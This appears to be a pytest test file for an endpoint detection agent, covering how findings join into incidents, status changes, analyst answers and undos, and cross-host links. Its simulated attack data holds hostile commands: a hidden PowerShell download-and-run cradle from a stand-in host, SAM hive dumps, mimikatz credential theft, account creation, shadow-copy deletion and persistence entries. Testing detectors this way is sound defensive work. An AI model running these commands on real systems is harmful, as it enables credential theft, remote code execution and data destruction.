"""Which findings make one incident, how it stands, and what is published of it."""

import time

import pytest
from hypothesis import given
from hypothesis import strategies as st

from agent.config import Limits, SuppressionRule
from agent.daemon.housekeeping import apply_retention
from agent.severity import Severity
from agent.store.filters import Filter
from agent.triage.incidents import joining
from agent.triage.incidents.summary import incident_named, summaries
from agent.triage.labels import answers, suppressing
from agent.triage.labels.targets import find_target
from tests.support.pipeline import Bench
from tests.support.rules import rules_of
from tests.support.stories import BEGAN, Story

SYSTEM, TEMP = "C:\\Windows\\System32\\", "C:\\Users\\ann\\AppData\\Local\\Temp\\"
HOUR = 3600


def dump(story, parent=None, name="sam", **more):
    return story.start(SYSTEM + "reg.exe", f"save HKLM\\SAM C:\\out\\{name}.hiv", parent, **more)


def implant(story, **more):
    fetch = "-nop -w hidden -c iex (New-Object Net.WebClient).DownloadString('http://files.example/a')"
    return story.start(SYSTEM + "WindowsPowerShell\\v1.0\\powershell.exe", fetch, **more)


def sizes(bench):
    return sorted(len(one.findings) for one in bench.incidents)


def with_status(bench):
    return [(one.status, len(one.findings)) for one in summaries(bench.database, Filter(statuses=()))]


def test_one_new_account_is_one_incident_though_three_programs_alert():
    story = Story()
    shell = story.start(SYSTEM + "cmd.exe", "/c net user eve x /add", implant(story))
    story.start(SYSTEM + "net1.exe", "user eve x /add", story.start(SYSTEM + "net.exe", "user eve x /add", shell))
    bench = Bench().feed(story)
    (incident,) = bench.incidents
    assert incident.findings == bench.finding_ids and len(incident.findings) == 4
    assert {one["metadata"]["correlation_uid"] for one in bench.findings} == {incident.id}
    assert incident.tactics == ["execution", "stealth", "command_and_control", "persistence"]


@pytest.mark.parametrize(
    ("parent", "apart", "expected"),
    [
        ("C:\\Windows\\explorer.exe", 60, [2]),
        ("C:\\Windows\\explorer.exe", 1200, [1, 1]),
        ("/usr/sbin/sshd", 1200, [1, 1]),
        (SYSTEM + "cmd.exe", 1200, [2]),
        (SYSTEM + "cmd.exe", 2 * HOUR, [1, 1]),
    ],
)
def test_a_shared_parent_joins_only_what_is_close_in_time(parent, apart, expected):
    story = Story()
    shared = story.running(parent, 640)
    dump(story, shared)
    dump(story.wait(apart), shared, "again")
    assert sizes(Bench().feed(story)) == expected


def test_a_findings_descendant_joins_it_days_later():
    story = Story()
    beacon = implant(story)
    dump(story.wait(50 * HOUR), story.start(SYSTEM + "cmd.exe", "", beacon))
    assert sizes(Bench().feed(story)) == [2]


def test_two_peoples_findings_at_one_time_stay_apart_and_the_systems_joins_the_nearest():
    story = Story()
    for name, user in (("a", "LAB\\ann"), ("b", "LAB\\bob"), ("c", "NT AUTHORITY\\SYSTEM"), ("d", "LAB\\ann")):
        dump(story.wait(20), name=name, user=user)
    bench = Bench().feed(story)
    first, second, third, fourth = bench.finding_ids
    assert sorted(one.findings for one in bench.incidents) == sorted([[first, fourth], [second, third]])


def _dropped(story, beacon):
    story.act(beacon, "file_create", TEMP + "helper.exe")
    return lambda: story.start(TEMP + "helper.exe")


def _dropped_by_a_quiet_child_after_many_files(story, beacon):
    for number in range(20):
        story.act(beacon, "file_create", f"{TEMP}{number}.txt")
    return _dropped(story, story.start(SYSTEM + "expand.exe", "a.cab", beacon))


def _task_by_command(story, beacon):
    story.start(SYSTEM + "schtasks.exe", '/create /tn A /sc daily /tr "wscript.exe C:\\ProgramData\\a.vbs"', beacon)
    return lambda: story.start(
        SYSTEM + "wscript.exe", "C:\\ProgramData\\a.vbs", story.running(SYSTEM + "svchost.exe", 88)
    )


def _service_by_record(story, beacon):
    story.act(beacon, "service_install", "Helper", "%COMSPEC% /b /c start /min helper --serve now")
    arguments = "/b /c start /min helper --serve now"
    return lambda: story.start(SYSTEM + "cmd.exe", arguments, story.running(SYSTEM + "services.exe", 88))


def _run_key(story, beacon):
    story.act(
        beacon, "registry_set", "HKU\\S-1\\Software\\Microsoft\\Windows\\CurrentVersion\\Run\\a", "%TEMP%\\up.exe"
    )
    return lambda: story.start(TEMP + "up.exe")


def _injection(story, beacon):
    story.act(beacon, "process_inject", SYSTEM + "notepad.exe", "thread unbacked", target_pid=77)
    return lambda: story.running(SYSTEM + "notepad.exe", 77)


@pytest.mark.parametrize("effect_is_read_first", [False, True])
@pytest.mark.parametrize(
    "cause",
    [_dropped, _dropped_by_a_quiet_child_after_many_files, _task_by_command, _service_by_record, _run_key, _injection],
)
def test_a_cause_joins_what_it_led_to_hours_later_in_whichever_order_they_are_read(cause, effect_is_read_first):
    story = Story()
    run = cause(story, implant(story))
    known = len(story.wait(5 * HOUR).events)
    dump(story, run())
    parts = [story.events[:known], story.events[known:]]
    bench = Bench().feed(*(parts[::-1] if effect_is_read_first else parts))
    (incident,) = bench.incidents
    assert sorted(incident.findings) == sorted(bench.finding_ids)
    latest = {one["finding_info"]["uid"]: one["metadata"]["correlation_uid"] for one in bench.published()}
    assert set(latest.values()) == {incident.id}


def test_a_namesake_in_another_folder_or_process_is_no_effect():
    story = Story()
    beacon = implant(story)
    _dropped(story, beacon), _injection(story, beacon)
    dump(story.wait(5 * HOUR), story.start("D:\\other\\helper.exe"))
    dump(story.wait(5 * HOUR), story.running(SYSTEM + "notepad.exe", 78), "again")
    assert sizes(Bench().feed(story)) == [1, 1, 1]


def test_a_log_in_local_time_joins_sysmons_once_one_start_is_in_both():
    story = Story()
    notepad = story.start(SYSTEM + "notepad.exe")
    story.start(SYSTEM + "notepad.exe", uid="", parent_uid="", pid=notepad.pid, time=notepad.time - 5 * HOUR)
    story.act(story.running("", None), "log_clear", "Security")
    story.events[-1].uid, story.events[-1].time = "account:ann:1", notepad.time - 5 * HOUR
    dump(story.wait(30))
    assert sizes(Bench().feed(story)) == [2]


def test_an_incident_is_updated_and_not_repeated_and_a_merged_one_leads_on():
    story, bench = Story(), Bench()
    dump(story, name="a")
    dump(story.wait(1000), name="b")
    bench.feed(story)
    first, second = sorted(bench.published("vedette/incidents/desk"), key=lambda one: one["first_time"])
    between = Story(began=BEGAN + 500)
    dump(between, name="c", pid=9)
    bench.feed(between)
    told = {one["id"]: one for one in bench.published("vedette/incidents/desk")}
    (kept,) = bench.incidents
    (merged,) = {first["id"], second["id"]} - {kept.id}
    assert [(one["sequence"], one["status"]) for one in (told[kept.id], told[merged])] == [(1, "new"), (1, "merged")]
    assert (told[merged]["merged_into"], incident_named(bench.database, merged).id) == (kept.id, kept.id)
    assert (len(told), len(kept.findings)) == (2, 3)


def test_further_files_of_one_encryption_are_no_news():
    events, bench = Story().encrypt(200).events, Bench()
    bench.feed(events[:100])
    before = bench.incidents[0].sequence
    assert bench.feed(*([event] for event in events[100:])).incidents[0].sequence == before


@pytest.mark.slow
@given(st.lists(st.tuples(st.sampled_from([5, 400, 900, 5000]), st.integers(0, 3)), min_size=1, max_size=8), st.data())
def test_incidents_do_not_depend_on_the_batches(steps, data):
    story = Story()
    parents = [None, story.running(SYSTEM + "cmd.exe", 8), implant(story), story.running(SYSTEM + "svchost.exe", 9)]
    for number, (seconds, parent) in enumerate(steps):
        dump(story.wait(seconds), parents[parent], f"n{number}")
    cut = data.draw(st.integers(0, len(story.events)))
    whole, pieces = Bench().feed(story), Bench().feed(story.events[:cut], story.events[cut:])
    assert [(one.id, one.findings) for one in pieces.incidents] == [(one.id, one.findings) for one in whole.incidents]
    assert sorted(case for one in whole.incidents for case in one.findings) == sorted(whole.finding_ids)


def test_one_answer_closes_it_and_one_undo_opens_it():
    story = Story()
    dump(story, implant(story))
    bench = Bench().feed(story)
    (incident,) = bench.incidents
    answer = bench.answer(incident.id[:8], "benign")
    assert (with_status(bench), bench.findings) == ([("dismissed", 2)], [])
    assert f"2 findings of the incident on desk ({incident.id[:8]})" in answer.in_words
    assert bench.published("vedette/incidents")[-1]["status"] == "dismissed"
    answers.undo(bench.database, answer.id)
    assert with_status(bench) == [("new", 2)]


def test_a_confirmed_incident_grows_and_a_resolved_one_is_followed_by_a_new_one():
    story = Story()
    beacon = implant(story)
    bench = Bench().feed(story)
    (incident,) = bench.incidents
    bench.answer(incident.id, "malicious")
    assert with_status(bench.feed([dump(story, beacon)])) == [("confirmed", 2)]
    answer = answers.close(bench.database, [find_target(bench.database, incident.id)], "malicious", "ann")
    assert (with_status(bench), bench.incidents) == ([("resolved", 2)], [])
    assert sorted(with_status(bench.feed([dump(story, beacon, "later")]))) == [("new", 1), ("resolved", 2)]
    answers.undo(bench.database, answer.id)
    assert ("confirmed", 2) in with_status(bench)


def test_a_dismissed_finding_no_longer_speaks_for_its_incident_and_stays_dismissed():
    story = Story()
    dump(story, implant(story))
    bench = Bench().feed(story)
    assert bench.incidents[0].severity == "critical"
    bench.answer(bench.finding_ids[1], "benign")
    (incident,) = bench.incidents
    assert (incident.severity, "credential_access" in incident.tactics) == ("medium", False)
    bench.answer(incident.id, "malicious")
    assert [one["unmapped"]["status"] for one in bench.all_findings] == ["confirmed", "dismissed"]


def test_a_suppression_closes_it_and_a_repeat_that_is_closed_from_the_start_makes_none():
    bench = Bench().feed(Story().dump_hashes())
    suppressing.suppress(bench.database, SuppressionRule(image="reg.exe", reason="r", expires="2099-01-01"), "ann")
    assert with_status(bench.feed(Story("other").dump_hashes())) == [("suppressed", 1)]
    suppressing.lift(bench.database, 1)
    assert with_status(bench) == [("new", 1), ("new", 1)]


def test_the_incident_of_a_process_that_only_a_label_raised_goes_with_the_label():
    bench = Bench().feed(Story().doubtful())
    answer = bench.answer(bench.questions[0].id, "malicious")
    assert with_status(bench) == [("confirmed", 1)]
    answers.undo(bench.database, answer.id)
    assert (with_status(bench), bench.published("vedette/incidents")[-1]["status"]) == ([], "dismissed")
    bench.answer(bench.questions[0].id, "malicious")
    assert [one.sequence for one in bench.incidents] == [2]


def test_hosts_are_linked_by_a_tools_hash_or_a_destination_and_not_by_what_all_hosts_share():
    def attack(host, address, port="443", tool="a" * 64):
        story = Story(f"{host}.corp.example")
        own = story.start(TEMP + "mimikatz.exe", "sekurlsa::logonpasswords", hashes=f"sha256={tool}")
        dump(story, own, hashes=f"sha256={'5' * 64}")
        for kind, target, detail in (
            ("network_connect", address, port),
            ("network_connect", "10.0.0.2", "389"),
            ("dns_query", "dc.corp.example", ""),
            ("dns_query", "ctldl.windowsupdate.com", ""),
        ):
            story.act(own, kind, target, detail)
        return story

    stories = (attack("a", "192.0.2.1"), attack("b", "192.0.2.2"), attack("c", "192.0.2.1", "80", "c" * 64))
    bench = Bench().feed(*stories, attack("d", "192.0.2.4", tool="d" * 64))
    told = {one["host"][0]: one["links"] for one in bench.published("vedette/incidents")}
    assert {host: {link["host"][0]: link["shares"] for link in links} for host, links in told.items()} == {
        "a": {"b": ["a" * 64], "c": ["192.0.2.1"]},
        "b": {"a": ["a" * 64], "c": ["192.0.2.1"]},
        "c": {"a": ["192.0.2.1"], "b": ["a" * 64]},
        "d": {},
    }


def test_a_flood_fills_one_incident_after_another(monkeypatch):
    monkeypatch.setattr(joining, "MAX_FINDINGS", 10)
    story = Story()
    for number in range(25):
        dump(story, name=f"n{number}")
    assert sizes(Bench().feed(story)) == [5, 10, 10]


def test_retention_takes_an_incident_with_its_last_finding(tmp_path, monkeypatch):
    story = Story()
    bench = Bench(tmp_path).feed([implant(story)])
    later = time.time() + 60 * 86400
    monkeypatch.setattr(time, "time", lambda: later)
    bench.feed([dump(story, story.events[0])])
    for days, expected in ((40, [1]), (100, [])):
        monkeypatch.setattr(time, "time", lambda days=days: later + days * 86400)
        apply_retention(bench.database, Limits())
        assert sizes(bench) == expected
    tables = ("incidents", "findings", "finding_text", "ties", "marks")
    assert [bench.database.value(f"SELECT count(*) FROM {table}") for table in tables] == [0] * 5


@pytest.mark.parametrize("confirmed_by", ["ann", "bob", None])
def test_undoing_a_resolve_takes_back_that_and_no_more(confirmed_by):
    bench = Bench().feed(Story().dump_hashes())
    (incident,) = bench.incidents
    if confirmed_by:
        bench.answer(incident.id, "malicious", confirmed_by)
    answer = bench.close(incident.id, "malicious", "ann")
    assert bench.close(incident.id, "malicious", "ann").id == answer.id
    answers.undo(bench.database, answer.id)
    assert with_status(bench) == [("confirmed" if confirmed_by else "new", 1)]
    assert bench.published("vedette/incidents")[-1]["resolved_by"] == ""


def test_undoing_an_earlier_confirmation_leaves_it_resolved():
    bench = Bench().feed(Story().dump_hashes())
    (incident,) = bench.incidents
    confirmation = bench.answer(incident.id, "malicious")
    bench.close(incident.id, "malicious")
    answers.undo(bench.database, confirmation.id)
    assert with_status(bench) == [("resolved", 1)]


def test_a_new_tactic_account_or_listed_value_is_notified_and_more_of_the_same_is_not():
    rules = rules_of("# always_alert: true\nfirst.example\nsecond.example\n", name="bad.txt")
    story, bench = Story(), Bench(notify={"chat": Severity.HIGH}, rules=rules)
    beacon = implant(story, user="LAB\\ann")
    dump(story, beacon, user="LAB\\ann")
    story.act(beacon, "dns_query", "first.example")
    bench.feed(story).delivered()

    def news():
        return [notice["lines"][1] for notice in bench.feed(story.events[-1:]).delivered()]

    dump(story, beacon, "again", user="ann")
    assert news() == []
    dump(story, beacon, "as_system", user="NT AUTHORITY\\SYSTEM")
    assert news() == ["Latest: the system's account"]
    story.start(SYSTEM + "vssadmin.exe", "delete shadows /all", beacon, user="S-1-5-18")
    assert news() == ["Latest: Impact; deleted or shrank volume shadow copies"]
    story.act(beacon, "dns_query", "www.first.example")
    assert news() == []
    story.act(beacon, "dns_query", "second.example")
    assert news() == ["Latest: the listed value second[.]example"]
